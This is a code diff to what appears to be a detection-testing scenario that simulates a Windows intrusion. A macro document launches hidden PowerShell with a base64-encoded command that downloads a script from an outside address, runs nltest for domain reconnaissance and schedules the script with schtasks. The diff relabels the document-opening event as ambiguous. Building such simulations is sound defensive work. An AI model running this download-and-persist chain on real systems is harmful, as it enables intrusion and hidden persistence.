@@ -43,15 +43,17 @@ export const scenarios: Scenario<WindowsSession>[] = [
     story: "A document starts hidden PowerShell, which fetches a script and schedules it.",
     play({ signIn, seat }) {
       const person = signIn("person", "office");
-      const word = person.run(`${OFFICE}\\WINWORD.EXE`, String.raw`/n H:\invoice.docm`);
       const benign = [...person.events];
+      const word = person.run(`${OFFICE}\\WINWORD.EXE`, String.raw`/n H:\invoice.docm`);
       const script = String.raw`C:\Users\Public\sync.ps1`;
       const download = `Invoke-WebRequest http://${seat.addresses.stranger}/s -OutFile ${script}`;
       const encoded = Buffer.from(download, "utf16le").toString("base64");
       const shell = person.run(POWERSHELL, `-WindowStyle Hidden -EncodedCommand ${encoded}`, word);
       const survey = person.run(system("nltest.exe"), "/domain_trusts", shell);
       const event = person.run(system("schtasks.exe"), createTask(script), shell);
-      return { alert: { rule: TASK_CREATED, event }, benign, malicious: [shell, survey, event] };
+      const alert = { rule: TASK_CREATED, event };
+      // The person opened the document in good faith, yet the attack begins there.
+      return { alert, benign, ambiguous: [word], malicious: [shell, survey, event] };
     },
   },
   addressNotSeen("host-not-visited"),
